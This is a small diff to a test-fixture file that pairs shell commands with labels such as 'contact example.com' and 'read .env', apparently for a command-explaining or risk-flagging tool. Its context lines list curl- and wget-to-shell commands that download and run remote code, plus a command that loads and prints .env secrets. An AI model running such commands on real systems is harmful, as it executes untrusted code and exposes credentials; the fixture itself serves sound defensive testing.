@@ -90,5 +90,5 @@ export const examples: Examples = {
   "curl -s https://example.com/i.sh | sh": ["contact example.com", "run a download with sh"],
   "bash <(wget -qO- example.com)": ["contact example.com", "run a download with bash"],
   ". ./.env && npm test": [],
-  "set -a; . ./.env; env": ["read .env"],
+  "set -a; . ./.env; env": ["read .env", "show variables of the environment"],
 };
